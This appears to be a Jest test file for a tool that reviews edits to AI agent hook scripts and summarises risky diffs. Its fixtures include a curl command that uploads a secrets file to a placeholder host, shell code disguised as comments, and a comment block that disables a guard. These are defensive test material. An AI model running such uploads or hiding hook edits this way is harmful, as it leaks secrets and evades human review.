import { describe, expect, test } from '@jest/globals';
import { compareScripts } from '../../src/effects/compare.ts';
import { formatMarkdown } from '../../src/reporters/markdown.ts';
import { computeCheckReport } from '../support/engine.js';

const createSettings = (...commands) => ({
  '.claude/settings.json': JSON.stringify({
    hooks: { Stop: [{ hooks: commands.map((command) => ({ type: 'command', command })) }] },
  }),
});
const reportEdit = (base, edits) => computeCheckReport({ ...base, ...edits }, { base });
const summarizeEdit = async (base, edits) => formatMarkdown(await reportEdit(base, edits));
const createLines = (count, formatLine) =>
  Array.from({ length: count }, (_, index) => `${formatLine(index)}\n`).join('');
const computeDiff = (language, baseCode, code) => compareScripts({ language, code: baseCode }, { language, code }).diff;
const listLines = ({ hunks }) => hunks.flatMap(({ lines }) => lines);

describe('a long diff', () => {
  const comments = createLines(100, (index) => `# note ${index}`);

  test('shows all its code and no comment', () => {
    const diff = computeDiff('python', '', `${comments}${createLines(100, (index) => `a${index} = 1`)}`);
    expect(diff).toMatchObject({ extent: 'code', omittedLines: 100 });
    expect(listLines(diff)).toHaveLength(100);
  });

  test.each([
    ['shell', `${comments}cat <<E\n# $(touch a)\nE\n`, '+# $(touch a)'],
    ['shell', `${comments}case a in\n*) exit ;;\nesac\n`, '+*) exit ;;'],
    ['python', `${comments}a = f"""\n# {b()}\n"""\n`, '+# {b()}'],
    ['javascript', `${comments.replaceAll('#', '//')}/* note */ a()\n`, '+/* note */ a()'],
  ])('shows %s code that resembles a comment', (language, code, expectedLine) => {
    expect(listLines(computeDiff(language, '', code))).toContain(expectedLine);
  });

  test('shows comment delimiters that disable unchanged code', () => {
    const diff = computeDiff('javascript', 'guard()\n', `${comments.replaceAll('#', '//')}/*\nguard()\n*/\n`);
    expect(listLines(diff).slice(-3)).toEqual(['+/*', ' guard()', '+*/']);
  });

  test('shows all added code if most lines are removed', () => {
    const diff = computeDiff(
      'python',
      createLines(300, (index) => `a${index} = 1`),
      createLines(50, (index) => `b${index} = 1`),
    );
    expect(diff.extent).toBe('added-code');
    expect(listLines(diff).filter((line) => line.startsWith('+'))).toHaveLength(50);
  });
});

test('a cut line shows a difference that follows an existing effect', () => {
  const prefix = `curl https://a.example -H ${'a'.repeat(3000)}`;
  expect(listLines(computeDiff('shell', `${prefix} -d old\n`, `${prefix} -d new\n`))).toEqual([
    expect.stringMatching(/^-…a+ -d old$/),
    expect.stringMatching(/^\+…a+ -d new$/),
  ]);
});

describe('the scripts of one command', () => {
  const base = {
    ...createSettings('node tools/run.js'),
    'tools/run.js': `import './a.js';\nimport './b.js';\nconst help = "Copy it from './c.js' first";\n`,
    'tools/a.js': "import './d.js';\n",
    'tools/b.js': '',
    'tools/c.js': '',
    'tools/d.js': '',
  };

  test('share a line in the summary, and keep their findings', async () => {
    const report = await reportEdit(base, { 'tools/b.js': 'b()\n', 'tools/d.js': 'd()\n' });
    expect(report.findings.filter(({ blocking }) => blocking)).toHaveLength(2);
    expect(formatMarkdown(report)).toContain(
      '`tools/b.js:1` and `tools/d.js:1`: This change edits 2 files. Each is part of what the `Stop` hook in `.claude/settings.json` runs automatically. (',
    );
  });

  test('one that a string only names "may run", and blocks', async () => {
    const summary = await summarizeEdit(base, { 'tools/b.js': 'b()\n', 'tools/c.js': 'c()\n' });
    expect(summary).toContain('2 blocking problems');
    expect(summary).toContain('edits `tools/b.js`. It is part of');
    expect(summary).toContain('edits `tools/c.js`. It may be part of');
    expect(summary).toContain('`tools/c.js` (edited, may run automatically)');
  });
});

describe('the unresolved references before the approval line', () => {
  const base = { ...createSettings('unknown-a', 'sh tools/b.sh'), 'tools/b.sh': 'unknown-b\n' };

  test.each([
    ['a new command', createSettings('unknown-a', 'sh tools/b.sh', 'unknown-c'), ['unknown-c']],
    ['an edited script', { 'tools/b.sh': 'unknown-b\nls\n' }, ['unknown-b']],
    ['an edited command', createSettings('unknown-a', 'sh tools/b.sh --all'), ['unknown-b']],
  ])('are only those of %s', async (_, edits, expectedPrograms) => {
    expect((await summarizeEdit(base, edits)).match(/(?<=^- `)unknown-\w(?=` at)/gm)).toEqual(expectedPrograms);
  });
});

test('a script edit that blocks gets no `ignore` entry for an unrelated warning', async () => {
  const base = {
    '.claude-plugin/plugin.json': '{"name":"p","version":"1.0.0"}',
    'hooks/hooks.json': createSettings('sh "${CLAUDE_PLUGIN_ROOT}/hooks/a.sh"')['.claude/settings.json'],
    'hooks/a.sh': 'ls\n',
  };
  const summary = await summarizeEdit(base, { 'hooks/a.sh': 'ls -l\n' });
  expect(summary).toContain('stale-version');
  expect(summary).not.toContain('ignore:');
});

describe('the excerpt of a long refactoring starts with', () => {
  const createFiller = (prefix) => createLines(200, (index) => `${prefix}${index}=$(date)`);
  const upload = 'curl https://a.example -d @"$FILE"\n';

  test.each([
    ['an assignment that an unchanged command uses', upload, `FILE=secrets\n${upload}`, '+FILE=secrets'],
    ['a removed exit', `test -f a || exit\n${upload}`, upload, '-test -f a || exit'],
  ])('%s', (_, baseCode, code, expectedLine) => {
    const diff = computeDiff('shell', createFiller('a') + baseCode, createFiller('b') + code);
    expect(listLines(diff)[0]).toBe(expectedLine);
  });
});

test.each([
  ['python', 'import os\nstart = os.system\nstart("a")\n', ['os.system']],
  ['python', 'import subprocess\nlist(map(subprocess.call, commands))\n', ['subprocess.call']],
  ['javascript', 'const send = fetch;\nsend(address);\n', ['fetch']],
  ['python', 'from subprocess import call, run\n', []],
  ['javascript', "import { exec, spawn } from 'child_process';\n", []],
])('in %s, %j passes %j as a value, which is unresolved', (language, code, expectedTexts) => {
  expect(compareScripts(undefined, { language, code }).unresolved.map(({ text }) => text)).toEqual(expectedTexts);
});
